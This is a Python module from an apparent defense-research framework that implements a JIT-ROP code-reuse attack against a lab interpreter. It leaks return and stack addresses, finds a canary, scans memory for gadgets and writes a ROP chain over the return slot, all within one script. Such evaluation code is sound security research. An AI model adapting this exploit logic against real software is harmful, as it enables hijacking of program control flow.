"""JIT-ROP from the inside: a script leaks, reads code and builds the chain, in one go.

Between the leak and its use there is no input or output, and far less than a timer's period. So a
defense that waits for either leaves the layout as the script found it. The attacker's own copy says
which gadgets to look for, and only the script learns where they are.
"""

from collections.abc import Iterator, Mapping
from functools import cache

from rewritelab.attacks import relay
from rewritelab.attacks.canary import Canary, find_canary
from rewritelab.attacks.chain import Chain
from rewritelab.attacks.landmarks import Landmark, landmark, search_script
from rewritelab.attacks.model import TOKEN_SIZE, Attack, Attacker, Goal
from rewritelab.attacks.survey import WORD, Layout, survey
from rewritelab.attacks.victims.interpreter import INTERPRETER, MEMORY, Interpreter
from rewritelab.attacks.walk import Code

_SPARE_BYTES = 512
_GADGET_VARIABLES = "cdefghijkl"


def _run(attacker: Attacker) -> None:
    layout = survey(attacker, MEMORY)
    canary = find_canary(attacker, layout, MEMORY)
    code = Code(attacker.copy, layout.base)

    @cache
    def mark(address: int) -> Landmark | None:
        return landmark(code, layout, address)

    # No script is long enough to reach the end of the table that holds it.
    spare = layout.span("script")[-_SPARE_BYTES:]
    starts = relay.flow_of(code, layout).starts(lambda address: mark(address) is not None)
    secrets = canary.secrets(layout) if canary else ()
    chain = relay.relay_chain(attacker, code, starts, spare, secrets=secrets, canary=canary)
    relay.report_chain(attacker, "choose gadgets", chain, layout)

    addresses = dict.fromkeys(gadget.instructions[0].address for gadget in chain.gadgets)
    variables = dict(zip(addresses, _GADGET_VARIABLES, strict=False))
    search = [
        "# leak the return address for the base, and a stack pointer for the memory's address",
        f"{layout.return_slot} peek {layout.return_site} - =b",
        f"{layout.anchor_slot} peek {layout.anchor} - =m",
    ]
    for address, variable in variables.items():
        found = mark(address)
        assert found
        search.append(f"# follow any jumps to the body of {found.function}, and scan it")
        search += search_script(found, code.isa.instruction_alignment, variable)
    gap = relay.return_gap(code, layout, layout.owner)
    scratch = spare.start + TOKEN_SIZE
    build = ["# build the chain", *_build(chain, layout, variables, gap, scratch, canary)]

    target = Interpreter(attacker.connect())
    attacker.did(
        "read the code",
        "a first script only looks for the gadgets; the next prompt shows that it survived",
        tuple(search),
    )
    target.run(_without_comments(search))

    attacker.did(
        "return",
        "a second looks afresh and goes on as below, and run_script returns into the chain",
        tuple(build),
    )
    target.run_and_quit(_without_comments(search + build) + "\n")


def _build(
    chain: Chain,
    layout: Layout,
    variables: Mapping[int, str],
    gap: int,
    scratch: int,
    canary: Canary | None,
) -> Iterator[str]:
    def value(word: int) -> str:
        if canary and word == canary.value:
            return f"{canary.slot} peek"
        if word in variables:
            return variables[word]
        return f"b {word - layout.base} +" if layout.holds(word) else str(word)

    for offset, word in _words(chain.scratch):
        if word:
            yield f"{value(word)} {value(scratch + offset)} m - poke"
    for offset, word in _words(chain.stack):
        yield f"{value(word)} {layout.return_slot + gap + offset} poke"
    yield f"{value(chain.entry)} {layout.return_slot} poke"


def _words(data: bytes) -> Iterator[tuple[int, int]]:
    for offset in range(0, len(data), WORD.size):
        yield offset, int.from_bytes(data[offset : offset + WORD.size], "little")


def _without_comments(lines: list[str]) -> str:
    return "\n".join(line for line in lines if not line.startswith("#"))


ATTACK = Attack(
    "low-profile-jit-rop",
    "code reuse",
    "does JIT-ROP within one script, with no I/O between the leak and its use",
    INTERPRETER,
    Goal.RELAY,
    _run,
)
